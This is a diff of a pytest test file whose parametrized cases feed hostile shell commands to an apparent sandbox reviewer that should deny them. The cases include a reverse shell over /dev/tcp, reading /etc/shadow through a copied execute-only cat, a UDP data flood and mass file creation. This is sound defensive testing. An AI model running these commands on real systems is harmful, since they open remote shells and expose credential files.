@@ -85,9 +85,8 @@ def cell(code, **fields):
         ("getent hosts elsewhere.invalid", "tried to reach"),
         pytest.param("head -c 9000 /dev/zero >/dev/udp/127.0.0.1/8125", "9,000 bytes", marks=slow),
         pytest.param("sh <>/dev/tcp/127.0.0.1/4444 >&0", "which it does not name", marks=slow),
-        pytest.param(
-            "cp /usr/bin/cat /tmp/c; chmod 111 /tmp/c; /tmp/c /etc/shadow", "could not be followed", marks=slow
-        ),
+        pytest.param("cp /usr/bin/cat /tmp/c; chmod 111 /tmp/c; /tmp/c /etc/shadow", "read /etc/shadow", marks=slow),
+        pytest.param("touch /tmp/{1..21000}", "could not be followed", marks=slow),
     ],
 )
 async def test_denies_what_it_sees(review, code, deed):
